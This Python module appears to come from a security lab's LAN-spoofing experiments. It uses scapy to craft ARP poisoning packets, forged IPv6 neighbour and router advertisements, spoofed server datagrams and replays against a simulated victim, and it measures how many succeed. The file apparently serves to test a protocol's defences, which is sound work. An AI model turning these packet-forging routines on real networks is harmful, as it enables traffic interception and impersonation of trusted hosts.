"""The attacks on a host that has its address. The attacker poses as the server, whom the victim trusts."""

from collections.abc import Iterable

from scapy.layers.inet6 import (
    ICMPv6ND_NA,
    ICMPv6ND_RA,
    ICMPv6NDOptDstLLAddr,
    ICMPv6NDOptSrcLLAddr,
    IPv6,
)
from scapy.layers.l2 import ARP, Ether
from scapy.packet import Packet

from passgate.lab.experiments.lan_spoofing.scenario import ATTACKER, SERVER, VICTIM, Effect
from passgate.lab.experiments.lan_spoofing.stage import EVERYONE, PAYLOAD_BYTES, Stage


def certificate_works(stage: Stage) -> bool:
    """Whether the attacker's signature and session carry what it sends from its own address."""
    (payload,) = stage.payloads(1)
    frame = stage.datagram(stage.address(ATTACKER, 4), stage.address(VICTIM, 4), payload)
    stage.attacker.send(stage.attacker.in_own_name(frame, VICTIM))
    return stage.arrivals()[0][payload] == 2


def poison_neighbours(stage: Stage, family: int) -> Effect:
    """Harm: the victim's datagrams for the server that go to the attacker."""
    stage.meet_afresh(family)
    watch = stage.watch(VICTIM)
    lies = _arp_lies(stage) if family == 4 else _neighbour_lies(stage)
    _send(stage, [_to_victim(stage, lie) for lie in lies] * stage.attempts)
    _, honest = stage.arrivals(family)
    stage.send(VICTIM, family, stage.address(SERVER, family), stage.payloads(stage.attempts))
    diverted = sum(frame[:6] == stage.attacker.mac for frame in _overhear(stage, VICTIM))
    return watch.effect(diverted, stage.attempts, honest)


def forge(stage: Stage, family: int, broadcast: bool = False) -> Effect:
    """Harm: the forged datagrams that the victim's program takes for the server's."""
    watch, payloads = stage.watch(VICTIM), stage.payloads(stage.attempts)
    _send(stage, _as_the_servers(stage, family, broadcast, payloads))
    arrived, honest = stage.arrivals(family)
    return watch.effect(sum(it in arrived for it in payloads), len(payloads), honest)


def replay(stage: Stage, broadcast: bool) -> Effect:
    """Harm: the server's datagrams that the victim's program gets again."""
    watch, payloads = stage.watch(VICTIM), stage.payloads(stage.attempts)
    stage.send(SERVER, 4, EVERYONE if broadcast else stage.address(VICTIM, 4), payloads)
    recorded = _overhear(stage, SERVER)
    originals, _ = stage.arrivals()
    stage.attacker.send(recorded)
    # An insider can also put the old content under its own signature, or into its own session.
    for frame in _as_the_servers(stage, 4, broadcast, payloads):
        stage.attacker.send(stage.attacker.in_own_name(frame, VICTIM))
    again, honest = stage.arrivals()
    honest = honest and all(it in originals for it in payloads)
    return watch.effect(sum(it in again for it in payloads), len(payloads), honest)


def advertise_router(stage: Stage) -> Effect:
    """Harm: the victim has an IPv6 default route, though the LAN has no router."""
    watch = stage.watch(VICTIM)
    advertisement = ICMPv6ND_RA() / ICMPv6NDOptSrcLLAddr(lladdr=stage.lan.ethernet(ATTACKER))
    packets = (IPv6(src=stage.address(it, 6), dst="ff02::1") / advertisement for it in (ATTACKER, SERVER))
    _send(stage, [_to_victim(stage, it) for it in packets] * stage.attempts)
    _, honest = stage.arrivals(6)
    routes = stage.lan.run(VICTIM, "ip", "-6", "route", "show", "default")
    return watch.effect(int(bool(routes.strip())), 1, honest)


def _arp_lies(stage: Stage) -> list[Packet]:
    server, victim, mac = stage.address(SERVER, 4), stage.address(VICTIM, 4), stage.lan.ethernet(ATTACKER)
    return [
        ARP(op="is-at", hwsrc=mac, psrc=server, hwdst=stage.lan.ethernet(VICTIM), pdst=victim),
        ARP(op="who-has", hwsrc=mac, psrc=server, pdst=victim),
        ARP(op="who-has", hwsrc=mac, psrc=server, pdst=server),
    ]


def _neighbour_lies(stage: Stage) -> list[Packet]:
    claim = ICMPv6ND_NA(tgt=stage.address(SERVER, 6), R=0, S=1, O=1)
    lie = claim / ICMPv6NDOptDstLLAddr(lladdr=stage.lan.ethernet(ATTACKER))
    return [IPv6(src=stage.address(it, 6), dst=stage.address(VICTIM, 6)) / lie for it in (ATTACKER, SERVER)]


def _as_the_servers(stage: Stage, family: int, broadcast: bool, payloads: list[bytes]) -> list[bytes]:
    destination = EVERYONE if broadcast else stage.address(VICTIM, family)
    return [stage.datagram(stage.address(SERVER, family), destination, it) for it in payloads]


def _to_victim(stage: Stage, packet: Packet) -> bytes:
    return bytes(Ether(dst=stage.lan.ethernet(VICTIM), src=stage.lan.ethernet(ATTACKER)) / packet)


def _send(stage: Stage, frames: Iterable[bytes]) -> None:
    for frame in frames:
        stage.attacker.send(stage.attacker.disguises(frame, VICTIM, posing_as=SERVER))


def _overhear(stage: Stage, sender: str) -> list[bytes]:
    """The frames of the datagrams that it has just sent."""
    mac = stage.attacker.mac_of(sender)
    return [
        stage.attacker.wait_for(
            lambda it: it[6:12] == mac and len(it) > PAYLOAD_BYTES, f"{sender}'s datagrams"
        )
        for _ in range(stage.attempts)
    ]
